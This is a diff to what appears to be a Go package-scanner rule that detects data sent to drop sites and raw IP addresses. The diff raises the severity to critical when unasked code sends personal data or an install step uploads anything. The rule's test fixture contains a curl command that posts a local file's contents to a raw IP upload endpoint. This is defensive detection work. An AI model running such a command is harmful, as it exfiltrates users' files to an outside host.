@@ -24,7 +24,8 @@ A request goes to a paste site, a file drop, a request catcher, a tunnel, a fixe
 raw IP address, or data is put into a DNS look-up. These need no name and no server, which is
 why stolen data goes there. A bot whose address the user sets is not reported.
 
-It is critical when the request carries secrets. An agent's config that points to a tunnel or a
+It is critical when the request carries secrets, when code that runs unasked sends the user's files,
+input or identity, and when an install step uploads anything. An agent's config that points to a tunnel or a
 request catcher is medium.`,
 	Fix:   "Send data only to the service that the package is about, under that service's own name.",
 	Hit:   script("report.sh", `curl -d "$(cat report.txt)" https://203.0.113.7/upload`),
@@ -34,12 +35,14 @@ request catcher is medium.`,
 
 func checkDropSite(p *Pass) {
 	for b := range p.doing(behaviour.Send) {
-		if b.Effect == nil || b.Asset.Kind != behaviour.Nothing && !b.Asset.IsSecret() {
+		isLoot := b.Asset.IsSecret() || b.Trigger.Unasked() && b.Asset.IsPersonal()
+		if b.Effect == nil || b.Asset.Kind != behaviour.Nothing && !isLoot {
 			continue
 		}
+		isLoot = isLoot || b.Trigger == fact.AtInstall && uploads(b)
 		// A chat bot is signed in to with a variable of its own.
 		if kind, dropped := dropSiteOf(b.Effect); dropped && (b.Asset.Kind != behaviour.Key || kind != fingerprints.ChatBot) {
-			p.claim(b, pick(b.Asset.IsSecret(), critical, high), "contacts %s, %s", says(kind), place(b.Party.Address))
+			p.claim(b, pick(isLoot, critical, high), "contacts %s, %s", says(kind), place(b.Party.Address))
 		}
 	}
 	for _, link := range p.Endpoints {
